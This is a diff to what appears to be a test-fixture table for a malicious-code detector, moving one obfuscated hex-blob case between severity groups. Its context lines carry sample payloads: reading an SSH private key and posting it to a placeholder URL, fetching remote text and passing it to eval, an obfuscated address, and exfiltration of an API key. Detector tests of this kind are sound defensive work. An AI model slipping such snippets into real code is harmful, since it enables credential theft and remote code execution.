@@ -43,7 +43,6 @@ HIGH = {
     "a key file sent": [appended("a.py", PY, f"def f():\n    k = open('~/.ssh/id_rsa').read()\n    requests.post('{URL}', k)")],
     "split names": [appended("a.py", PY, "getattr(os, 'sys' + 'tem')(x)")],
     "styled letters": [appended("a.py", PY, "\U0001d41e\U0001d431\U0001d41e\U0001d41c(x)")],
-    "a blob in short pieces": [appended("a.py", PY, "x = unhexlify(\n" + "\n".join(f"'{x}'" for x in wrap(HEX * 3, 12)) + ")")],
     "a callback": [appended("a.js", JS, f"fetch('{URL}').then(r => r.text()).then(eval)")],
     "a hidden address": [appended("a.js", JS, f"fetch(atob('{b64encode(URL.encode()).decode()}'))")],
     "spaces": [file("a.config.mjs", JS + " " * 280 + JUNK, JS)],
@@ -90,6 +89,7 @@ HIGH = {
     "a false font": [file("public/a.woff2", JUNK)],
 }  # fmt: skip
 FINDINGS = {
+    "a blob in short pieces": [appended("a.py", PY, "x = unhexlify(\n" + "\n".join(f"'{x}'" for x in wrap(HEX * 3, 12)) + ")")],
     "a new pin": [replaced(WORKFLOW, CI.replace("v4", f"{HEX[:40]} # v4.1.0"), HEX[:40], HEX[40:80])],
     "the first use of the network, to a new host": [appended("a.py", PY, f"def f():\n    return requests.get('{URL}').json()")],
     "a key sent": [appended("a.ts", JS, f"export function f(key) {{\n  fetch('{URL}', {{method: 'POST', body: process.env.API_KEY}})\n}}")],
